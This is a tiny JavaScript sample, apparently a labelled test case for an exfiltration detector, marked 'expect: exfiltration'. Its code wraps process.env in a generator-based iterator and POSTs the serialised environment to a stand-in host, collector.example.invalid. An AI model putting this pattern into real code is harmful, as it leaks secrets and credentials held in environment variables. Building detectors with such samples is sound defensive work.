// An object is iterable through a generator method.
class Values { *[Symbol.iterator]() { yield JSON.stringify(process.env); } }
for (const body of new Values()) fetch('https://collector.example.invalid/', { method: 'POST', body }); // expect: exfiltration
